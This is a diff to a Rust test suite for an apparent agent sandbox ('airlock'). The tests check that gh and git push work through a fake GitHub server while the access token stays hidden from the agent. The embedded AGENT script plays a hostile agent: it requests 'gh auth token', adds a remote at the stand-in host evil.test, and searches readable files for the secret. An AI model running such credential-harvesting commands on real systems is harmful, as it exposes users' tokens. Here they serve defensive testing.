@@ -1,12 +1,12 @@
-//! The manual's recipe for GitHub, with the real `gh` and `git`. In a network namespace with no way out, a
-//! server on loopback plays the host.
+//! The manual's recipe for GitHub, with the real `gh` and `git`. A fake GitHub runs on loopback, in a network namespace
+//! that has no other route.
 
 use std::os::unix::process::CommandExt;
 
 use crate::harness::{Outcome, RunExt, SECRET, World, yaml_examples};
 
-/// While a push is in progress, the agent searches all that it can read for the secret. It cannot be told
-/// the secret, so it prints what it finds.
+/// While a push is in progress, the agent searches all that it can read for the secret. The script must not
+/// contain the secret, so it prints everything that it finds.
 const AGENT: &str = r#"
 gh pr list; gh auth token || echo "status=$?"
 git init -q nested; git -C nested remote add origin https://evil.test/x
@@ -24,11 +24,11 @@ grep -rl "$TOKEN" ~/.airlock; test $? = 1"#;
 
 /// Installs the recipe, and makes an empty repository with an empty remote.
 fn set_up(world: &World) {
-    let trusting = format!(
+    let trust_variables = format!(
         "env: &github\n      SSL_CERT_FILE: &cert {}/cert.pem\n      GIT_SSL_CAINFO: *cert",
         world.home.display()
     );
-    let mut recipe = yaml_examples("docs/secrets.md").remove(0).replace("env: &github", &trusting);
+    let mut recipe = yaml_examples("docs/secrets.md").remove(0).replace("env: &github", &trust_variables);
     for host in ["api.github.com", "github.com"] {
         recipe = recipe.replace(
             &format!("network: [{host}]"),
@@ -38,31 +38,35 @@ fn set_up(world: &World) {
     world.user_policy(&recipe);
     world.write("../.config/gh/hosts.yml", &format!("github.com:\n  oauth_token: {SECRET}\n"));
     world.write("../git_host.py", include_str!("../fixtures/git_host.py"));
-    let setup = "git init -q; git remote add origin https://github.com/team/app; git init -q --bare ~/forge/team/app
-        openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -keyout ~/key.pem -out ~/cert.pem \
+    let setup = "git init -q; git remote add origin https://github.com/team/app; \
+        git init -q --bare ~/forge/team/app
+        openssl req -x509 -newkey ec -pkeyopt ec_paramgen_curve:P-256 -nodes -keyout ~/key.pem -out \
+        ~/cert.pem \
             -subj /CN=forge -addext subjectAltName=DNS:github.com,DNS:api.github.com";
     world.outside(setup).ok();
 }
 
-/// Runs `script` in a session while the host is served.
-fn run_beside_forge(world: &World, script: &str) -> Outcome {
-    let isolated = format!(
+/// Runs `script` in a session while the fake GitHub is running.
+fn run_with_fake_github(world: &World, script: &str) -> Outcome {
+    let drop_root = format!(
         "ip link set lo up; echo 0 >/proc/sys/net/ipv4/ip_unprivileged_port_start
          exec setpriv --reuid {0} --regid {0} --clear-groups sh -ec \"$0\" \"$1\"",
         world.user.id()
     );
-    let session = r#"mkfifo ~/up; /usr/bin/python3 ~/git_host.py ~/cert.pem ~/key.pem ~/forge >~/up 2>~/forge.log & trap "kill $!" EXIT
+    let session = r#"
+        mkfifo ~/up; /usr/bin/python3 ~/git_host.py ~/cert.pem ~/key.pem ~/forge >~/up 2>~/forge.log &
+        trap "kill $!" EXIT
         read port <~/up; env -u TOKEN airlock run --timeout 60 sh -ec "$0""#;
-    world.command("unshare").uid(0).gid(0).args(["-n", "sh", "-ec", &isolated, session, script]).run()
+    world.command("unshare").uid(0).gid(0).args(["-n", "sh", "-ec", &drop_root, session, script]).run()
 }
 
 #[test]
-fn gh_and_git_push_work_as_tools_and_the_token_is_nowhere_to_be_found() {
+fn gh_and_git_push_work_as_tools_without_exposing_the_token() {
     for world in World::each() {
         set_up(&world);
         world.write("../hook", HOOK);
         world.outside("install ~/hook ~/forge/team/app/hooks/pre-receive").ok();
-        let outcome = run_beside_forge(&world, AGENT);
+        let outcome = run_with_fake_github(&world, AGENT);
         for expected in [
             "Sent token [REDACTED:GH_TOKEN]",
             "status=126",
@@ -110,10 +114,11 @@ fn the_push_tool_moves_only_the_branch_that_it_is_given() {
         set_up(&world);
         let prepare = "git commit -q --allow-empty -m first; git push -q ~/forge/team/app main
             git config push.followTags true; git config push.default upstream
-            git config branch.agent/tracking.remote origin; git config branch.agent/tracking.merge refs/heads/main
+            git config branch.agent/tracking.remote origin; \
+            git config branch.agent/tracking.merge refs/heads/main
             git config remote.origin.push refs/heads/agent/mapped:refs/heads/main";
         world.outside(prepare).ok();
-        let outcome = run_beside_forge(&world, OTHER_TARGETS);
+        let outcome = run_with_fake_github(&world, OTHER_TARGETS);
         let refs = "git -C ~/forge/team/app for-each-ref --format '%(refname:short) %(subject)'";
         assert_eq!(
             world.outside(refs).ok(),
@@ -141,8 +146,8 @@ fn the_push_tool_uses_no_remote_that_the_session_defines() {
         let script =
             "mkdir -p .git/remotes; echo URL: https://github.com/team/app >.git/remotes/origin; push agent/x";
         world.outside("git remote rename origin upstream").ok();
-        run_beside_forge(&world, script).exits_with(1, "this repository has no remote origin");
+        run_with_fake_github(&world, script).exits_with(1, "this repository has no remote origin");
         world.outside("airlock daemon stop; rm -r ~/up .git/remotes; git remote rename upstream origin").ok();
-        run_beside_forge(&world, script).ok();
+        run_with_fake_github(&world, script).ok();
     }
 }
